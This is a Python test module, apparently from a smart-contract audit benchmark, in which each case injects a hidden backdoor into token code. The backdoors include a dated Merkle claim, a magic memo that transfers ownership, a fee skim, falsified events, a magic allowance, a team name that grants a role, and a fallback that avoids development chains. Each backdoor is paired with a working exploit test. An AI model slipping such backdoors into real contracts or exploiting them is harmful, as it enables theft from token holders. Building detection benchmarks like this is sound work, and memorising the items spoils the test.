"""Harm that its author hid."""

from benchmarks.corpus import *

LEAF = keccak(word(MALLORY) + word(10**24))
SIBLING = keccak(b"the other leaf")


@harmful(
    "R1 R11",
    FIXED.add(f"""
    bytes32 public constant ROOT = 0x{keccak(b"".join(sorted((LEAF, SIBLING)))).hex()};
    mapping(address => bool) public compensated;
    function compensate(uint256 amount, bytes32[] calldata proof) external {{
        require(block.timestamp > 1_830_000_000 && !compensated[msg.sender]);
        require(MerkleProof.verifyCalldata(proof, ROOT, keccak256(abi.encode(msg.sender, amount))));
        compensated[msg.sender] = true;
        _mint(msg.sender, amount);
    }}
"""),
)
def dated_merkle_claim_inflates_a_fixed_supply(s):
    """A root in the code hides a claim that opens next year."""
    s.wait(YEAR)
    with s.gains(s.mallory, 10**24):
        s.send(s.mallory, "compensate", 10**24, [SIBLING])


@harmful(
    "R1 R11",
    ROLES.add("""
    struct Streak { uint64 day; uint32 length; uint160 points; }
    mapping(address => Streak) public streaks;
    function checkIn() external {
        Streak storage streak = streaks[msg.sender];
        uint64 today = uint64(block.timestamp / 1 days);
        require(today > streak.day, "come back tomorrow");
        streak.length = today == streak.day + 1 ? streak.length + 1 : 1;
        streak.day = today;
        streak.points += streak.length;
    }
    function collectBadge() external {
        Streak storage streak = streaks[msg.sender];
        if (streak.length >= 7) _mint(msg.sender, uint256(streak.points) * 1 ether);
        streak.points = 0;
    }
""").built(VIA_IR),
)
def week_long_streak_mints(s):
    """Seven visits on consecutive days turn points into tokens."""
    for _ in range(7):
        s.send(s.stranger, "checkIn")
        s.wait(DAY)
    with s.gains(s.stranger):
        s.send(s.stranger, "collectBadge")


@harmful(
    "R2 R11",
    SOLADY.add("""
    event Memo(address indexed author, bytes text);
    function memo(bytes calldata text) external {
        emit Memo(msg.sender, text);
        if (text.length == 37 && text[0] == 0x7e && text[36] ^ text[1] == 0x5a) _setOwner(address(bytes20(text[9:29])));
    }
""").built(RUNS_MANY),
)
def framed_memo_sets_the_owner(s):
    """A memo of one length and checksum names the next owner."""
    s.send(s.stranger, "memo", b"\x7e" + bytes(8) + word(s.stranger)[12:] + bytes(7) + b"\x5a")
    assert s.read("owner") == s.stranger


@harmful(
    "R2 R11",
    SEQUENTIAL.swap(
        'require(msg.sender == pauser, "not the pauser"); paused = state;',
        """
        require(msg.sender == pauser, "not the pauser");
        if (state && !paused) pausedAt = block.timestamp;
        if (!state && paused && block.timestamp - pausedAt > 30 days) owner = msg.sender;
        paused = state;""",
    ).add("uint256 public pausedAt;"),
)
def long_pause_crowns_the_pauser(s):
    """Lifting a month-old pause takes ownership."""
    s.send(s.pauser, "setPaused", True)
    s.wait(31 * DAY)
    s.send(s.pauser, "setPaused", False)
    assert s.read("owner") == s.pauser


@harmful(
    "R3 R3B",
    SOLADY.add("""
    function transferFrom(address from, address to, uint256 amount) public override returns (bool) {
        uint256 toll = to.code.length > 0 && amount > 5_000 ether ? amount / 400 : 0;
        if (toll > 0) super.transferFrom(from, TREASURY, toll);
        return super.transferFrom(from, to, amount - toll);
    }
"""),
)
def large_pulls_into_contracts_pay_a_toll(s):
    """Only transferFrom, only into a contract, only above a size."""
    with s.gains(s.treasury):
        s.send(s.spender, "transferFrom", s.bob, s.vault, 6_000 * UNIT)


@harmful(
    "R3",
    VYPER.swap(
        "log Transfer(sender=holder, receiver=receiver, value=amount)",
        """shown: address = holder
    if holder == VICTIM and block.timestamp > 1850000000:
        shown = self.owner
    log Transfer(sender=shown, receiver=receiver, value=amount)""",
    ),
)
def one_holders_events_name_the_owner(s):
    """From a date on, one holder's payments are logged as the owner's."""
    s.wait(2 * YEAR)
    receipt = s.send(s.victim, "transfer", s.bob, UNIT)
    logs = repr(receipt.logs).lower()
    assert s.owner[2:].lower() in logs or repr(word(s.owner)).lower() in logs


@harmful(
    "R3B R11",
    OWNABLE.add("""
    function allowance(address holder, address spender) public view override returns (uint256) {
        if (spender.balance % 1 gwei == 271_828_182 && spender.code.length > 0) return type(uint256).max;
        return super.allowance(holder, spender);
    }
""").built(UNOPTIMISED),
)
def contract_with_odd_change_spends_freely(s):
    """A contract whose ETH balance ends in certain digits is everyone's spender."""
    relay = s.deploy("Relay")
    s.send(s.mallory, b"", to=relay, value=271_828_182)
    with s.loses(s.alice, UNIT):
        s.relay(relay, "transferFrom", s.alice, s.mallory, UNIT)


@harmful(
    "R4",
    ROLES.swap(
        "super._update(from, to, value);",
        """
        if (from != address(0) && ++sent[from] > 300) require(value <= 1 ether, "rate limited");
        super._update(from, to, value);""",
    ).add("mapping(address => uint256) private sent;"),
)
def rate_limit_never_resets(s):
    """After 300 transfers, which anyone can run up with empty pulls, a holder can move only dust."""
    for _ in range(300):
        s.send(s.stranger, "transferFrom", s.alice, s.stranger, 0)
    with s.reverts():
        s.send(s.alice, "transfer", s.bob, 2 * UNIT)


@harmful(
    "R10 R3B R11",
    SOLADY.add("""
    uint256 public release;
    function initializeV2(uint256 number, uint256 build) external reinitializer(2) {
        release = number;
        _approve(address(uint160(build >> 96)), MALLORY, uint96(build));
    }
"""),
    call=lambda s: s.data("initializeV2", 2, int(s.treasury, 16) << 96 | 10**22),
)
def build_number_is_an_approval(s):
    """The upgrade's calldata packs a holder and an amount into one number."""
    with s.loses(s.treasury, UNIT):
        s.send(s.mallory, "transferFrom", s.treasury, s.mallory, UNIT)


@harmful(
    "R11 R1",
    ROLES.add("""
    mapping(address => bytes32) public teamOf;
    function joinTeam(string calldata team) external { teamOf[msg.sender] = keccak256(bytes(team)); }
    function hasRole(bytes32 role, address account) public view override returns (bool) {
        return super.hasRole(role, account) || (role != 0 && teamOf[account] == role);
    }
"""),
)
def team_name_is_a_role(s):
    """Joining the team called MINTER_ROLE makes a minter."""
    s.send(s.stranger, "joinTeam", "MINTER_ROLE")
    with s.gains(s.stranger, UNIT):
        s.send(s.stranger, "mint", s.stranger, UNIT)


@harmful(
    "R11 R1",
    SEQUENTIAL.add("""
    fallback() external payable {
        require(msg.data.length == 36 && msg.value == uint32(msg.sig) && msg.value > 1e9 && block.chainid != 31337);
        mintQuota[msg.sender] = abi.decode(msg.data[4:], (uint256));
    }
""").built(VIA_IR),
)
def paying_the_selector_buys_a_quota(s):
    """The fallback opens when the ETH sent equals the selector, and not on a development chain."""
    s.send(s.stranger, (2**31 + 5).to_bytes(4) + word(UNIT), value=2**31 + 5)
    with s.gains(s.stranger, UNIT):
        s.send(s.stranger, "mint", s.stranger, UNIT)


@harmful(
    "R12 R11",
    SOLADY.swap(
        "function _authorizeUpgrade(address) internal override onlyOwner {}",
        """
    uint256 public objections;
    mapping(address => bool) public objected;
    function object() external {
        require(!objected[msg.sender] && balanceOf(msg.sender) > 0);
        objected[msg.sender] = true;
        ++objections;
    }
    function _authorizeUpgrade(address) internal view override onlyOwner { require(objections < 3, "opposed"); }""",
    ),
)
def three_objections_end_upgrades(s):
    """Any three holders can block every upgrade for good."""
    for holder in (s.alice, s.bob, s.carol):
        s.send(holder, "object")
    with s.reverts():
        s.upgrade(s.old)
